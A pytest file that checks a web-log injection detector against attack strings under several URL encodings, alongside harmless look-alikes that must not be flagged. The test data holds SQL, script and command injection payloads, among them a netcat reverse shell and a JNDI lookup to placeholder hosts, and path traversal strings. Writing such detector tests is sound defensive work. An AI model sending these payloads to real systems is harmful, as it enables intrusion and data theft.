from urllib.parse import quote, quote_plus

import polars as pl
import pytest

from oddwire.records.injections import injections

ATTACKS = {
    "SQL injection": ["x' OR 'a'='a", "admin'--", "3 UnIoN/**/SeLeCt 1,2", "1;DROP TABLE users", "1 and sleep(5)"],
    "script injection": ["<ScRiPt>x", "<svg/onload=x>", '" onfocus="x', "javascript:alert(1)", "&lt;script&gt;"],
    "command injection": ["a; whoami", "$(id)", "a|nc -e /x 192.0.2.1 1", "${jndi:ldap://a.example/}", ";cat${IFS}/x"],
    "path traversal": ["../../../x", "..\\..\\windows\\x", "/etc/passwd", "php://filter/x", "x\0.png"],
}
HARMLESS = [
    *("o'brien and sons", "union select committee", '24" or 27" monitor', "name|id|size", "../img/a.png", "a < b > c"),
    *('{"select":["id"],"or":[1,2]}', "Name eq 'x' and Id gt 5", "SELECT mean(v) FROM cpu WHERE time > now() - 1h"),
    *("<b>bold</b>", "javascript: the good parts", "dogs; cat food", "wait... what", "http://a.example/?a=1&&b=2"),
]


@pytest.mark.parametrize("encode", [str, quote, quote_plus, lambda text: quote(quote(text, safe=""))])
def test_values_through_the_usual_encodings(encode):
    expected = {f"/page?v={encode(text)}": kind for kind, texts in ATTACKS.items() for text in texts}
    urls = pl.Series([*expected, *(f"/page?v={encode(text)}" for text in HARMLESS), None])
    assert dict(injections(urls).select("uri", "attack").rows()) == expected


def test_traversal_in_a_path():
    urls = ["/cgi-bin/.%2e/.%2e/x", "/a/%c0%ae%c0%ae%c0%af%c0%ae%c0%ae%c0%afx", "/app/..;/manager", "/%u002e./../x"]
    assert injections(pl.Series(urls))["attack"].to_list() == ["path traversal"] * len(urls)
